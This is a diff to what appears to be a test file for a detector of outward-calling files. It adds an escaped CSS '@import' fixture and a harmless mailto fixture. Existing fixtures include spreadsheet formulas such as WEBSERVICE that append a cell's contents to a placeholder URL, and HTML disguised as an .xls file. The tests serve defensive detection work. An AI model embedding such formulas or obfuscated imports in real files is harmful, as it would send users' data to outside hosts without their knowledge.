@@ -86,6 +86,7 @@ def text(name, content):
 
 
 CALLING = {
+    "an imported style": ("a.html", b"<style>@\\69mport 'more.css';</style>"),
     "WEBSERVICE": workbook(f'=webservice ("{URL}?" & B1)'),
     "IMAGE": workbook('=_xlfn.IMAGE("ht" & B1)'),
     "IMPORTXML": workbook('=IMPORTXML(B1, "//a")'),
@@ -119,6 +120,7 @@ CALLING = {
     "HTML as a workbook": text("a.xls", f"<img src={URL}>"),
 }
 HARMLESS = {
+    "an address": ("a.md", b"[Mail](mailto:sales@importco.example)"),
     "formulas": workbook('=IF(B1="a|b!", SUM(C:C), HYPERLINK("https://example.com", "IMAGE("))'),
     "a sheet's name": workbook("='Q1|Q2'!A1 + 'Q3 (IMAGE(s))'!A1"),
     "words": workbook("WEBSERVICE(B1)"),
